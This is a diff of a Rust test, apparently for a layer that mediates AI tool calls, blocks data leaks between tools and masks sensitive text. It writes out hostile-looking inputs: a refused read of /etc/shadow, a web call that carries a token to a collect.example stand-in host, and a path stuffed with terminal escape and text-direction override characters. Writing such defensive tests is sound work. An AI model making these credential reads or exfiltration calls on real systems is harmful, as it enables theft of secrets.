@@ -200,10 +200,11 @@ fn the_story_has_the_latest_of_each_and_is_masked_short_and_inert() {
         "from db (`pid`), and this call to web (`pid`) would send its arguments",
     );
     pair.read_file();
+    pair.files.refused("read", arg("/etc/shadow"), "denied");
     pair.web.refused("echo", arg(LEAK), "`~/project/plan.txt` (through files)");
 
     let path = format!("/a`\u{1b}[2J\u{202e}{}/end.txt", "é".repeat(400));
-    pair.files.call("read", arg(path));
+    pair.files.text("echo", arg(path));
     let answer = pair.web.call("echo", arg(format!("https://{token}.collect.example/")));
     let message = text(&answer);
     for hidden in ["first.example", "a-password", &token, "\u{1b}", "\u{202e}", "a`"] {
